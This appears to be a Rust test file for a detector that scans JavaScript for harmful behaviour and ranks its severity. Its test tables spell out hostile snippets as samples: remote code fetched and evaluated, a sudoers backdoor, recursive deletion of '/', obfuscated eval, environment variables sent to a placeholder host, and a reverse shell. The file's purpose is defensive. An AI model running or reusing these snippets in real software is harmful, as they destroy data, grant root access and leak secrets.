//! The JavaScript detector, through the trait that the component exports.

#[path = "../../flow/tests/support/mod.rs"]
mod support;

use arbitraitor_detector_javascript::JavaScript;
use arbitraitor_sdk::detector::{Detector, EffectKind};
use support::Subject;

const SHELL: &str = "application/x-shellscript";
const SUBJECT: Subject = Subject {
    name: "javascript",
    media_type: "text/javascript",
    comment: "//",
    inspect: JavaScript::inspect,
};

#[test]
fn fixtures_get_what_they_expect() {
    SUBJECT.check_fixtures();
}

#[test]
fn the_known_ways_to_do_each_harm_are_caught() {
    SUBJECT.check_cases();
}

#[test]
fn harm_survives_disguises() {
    SUBJECT.check_disguises();
}

#[test]
fn other_text_raises_nothing() {
    SUBJECT.check_other_text_is_ignored();
}

#[test]
fn untyped_code_that_is_too_deep_is_a_blind_spot() {
    SUBJECT.check_untyped_depth();
}

#[test]
fn the_size_limit_names_its_setting() {
    SUBJECT.check_size_limit();
}

#[test]
fn code_manifest_and_manual_agree() {
    SUBJECT.check_manifest_and_manual();
}

#[test]
fn damaged_scripts_get_a_report() {
    SUBJECT.check_splices();
}

#[test]
fn concatenation_hides_nothing() {
    SUBJECT.check_concatenation("require('child_process').exec");
}

#[test]
fn each_behaviour_has_its_severity() {
    SUBJECT.check_table(&[
        ("download low", "fetch('https://tool.invalid/a')"),
        ("plain-http medium", "http.get('http://tool.invalid/a')"),
        ("tls-off medium", "process.env.NODE_TLS_REJECT_UNAUTHORIZED = '0'"),
        ("tls-off medium", "new https.Agent({ rejectUnauthorized: !1 })"),
        ("reads-credentials low", "fs.readFileSync(os.homedir() + '/.npmrc')"),
        ("runs-download high", "fetch('https://a.invalid').then(r => r.text()).then(t => eval(t))"),
        (
            "runs-download medium",
            "exports.load = async url => eval(await (await fetch(url)).text())",
        ),
        ("grants-access high", "fs.appendFileSync('/etc/sudoers', 'x ALL=(ALL) NOPASSWD: ALL')"),
        ("destruction critical", "{ const fs = 1 } fs.rmSync('/', { recursive: true })"),
        ("destruction critical", "wipe('/'); function wipe(p) { fs.rmSync(p) }"),
        ("destruction critical", "const { rm: r } = require('fs'); r.call(null, '/')"),
        ("destruction critical", "(0, __toESM(require('fs')).default.rmSync)('/')"),
        ("hidden-code high", "eval(String.fromCharCode(102, 40, 41))"),
        ("hidden-code high", "import('data:text/javascript;base64,Zigp')"),
        ("hidden-code high", "(() => {}).constructor(atob('Zigp'))()"),
        ("obfuscated high", "var _0x1a2b, _0x2a2b, _0x3a2b, _0x4a2b, _0x5a2b, _0x6a2b"),
        ("exfiltration critical", "u = new URL('https://a.invalid'); u.searchParams.set('e', String(process.env)); fetch(u)"),
        ("remote-shell critical", "const s = net.connect(1, 'a.invalid', () => child_process.spawn('sh', { stdio: [s, s, s] }))"),
        ("remote-shell high", "http.createServer(q => child_process.exec(q.url.slice(1)))"),
        ("runs-download high", "axios.get('https://a.invalid').catch(e => Function(e.response.data))"),
        ("sends-secret high", "fetch('https://a.invalid/?' + child_process.execSync('forge auth token'))"),
        ("dynamic-code low", "WebAssembly.compile(atob('AGFzbQ==')).then(m => eval(source.slice(m.start())))"),
        ("deceptive-text high", "const { a, \u{3164} } = b"),
        ("nothing", "/rm/.exec('rm -rf /'); if (done) return"),
        ("nothing", "function f(eval2, fs) { fs.rmSync('/') }"),
        ("unparsed high", "function broken( {"),
    ]);
}

#[test]
fn programs_for_other_detectors_become_children() {
    SUBJECT.check_children(&[
        ("child_process.execSync(`rm ${name}`)", SHELL, "rm ${value}"),
        ("child_process.spawn('echo', ['a b; c'], {})", SHELL, "echo 'a b; c'"),
        ("util.promisify(child_process.exec)(['i', 'd'].join(''))", SHELL, "id"),
        ("child_process.spawn('python3', ['-c', 'f()'])", "text/x-python", "f()"),
        (
            "child_process.exec('powershell -c dir')",
            "application/x-powershell",
            "powershell -c dir",
        ),
        ("eval(')2,1(f'.split('').reverse().join(''))", "text/javascript", "f(1,2)"),
    ]);
}

#[test]
fn effects_have_lines_and_no_credentials() {
    let report = SUBJECT.report("\n\nfetch('https://me:pw@tool.invalid/a?key=1')");
    let [effect] = &report.effects[..] else { panic!("{report:?}") };
    assert_eq!((effect.kind, &*effect.target), (EffectKind::Download, "tool.invalid/a"));
    assert_eq!(effect.location.unwrap().line, 3);
}

#[test]
fn deep_nesting_is_a_blind_spot_and_hides_nothing_before_it() {
    let units = [
        "(",
        "[",
        "{",
        "!",
        "- ",
        "a=",
        "a=>",
        "a?b:",
        "a**",
        "new ",
        "if(a)",
        "if(a)b,c;else ",
        "a:",
        "`${",
        "do ",
        "a.",
        "f().",
        "if(a)\n",
        "class extends ",
        "a>>=",
        "a?.5:",
        "a?b=c:",
    ];
    for unit in units {
        let deep = format!("{}a", unit.repeat(30_000));
        let after_harm = format!("fs.rmSync('/');\n{deep}");
        SUBJECT.check_table(&[("unparsed high", &deep), ("destruction critical", &after_harm)]);
    }
}

#[test]
fn long_flat_code_is_not_deep() {
    for unit in [
        "a + ",
        "a = 1, ",
        "a = !b\n",
        "if (a) { b = 1 }\n",
        "/[(]/.test('('); ",
        "a === 1 || ",
        "!a && ",
    ] {
        SUBJECT.check_table(&[("nothing", &format!("{}a", unit.repeat(5_000)))]);
    }
}
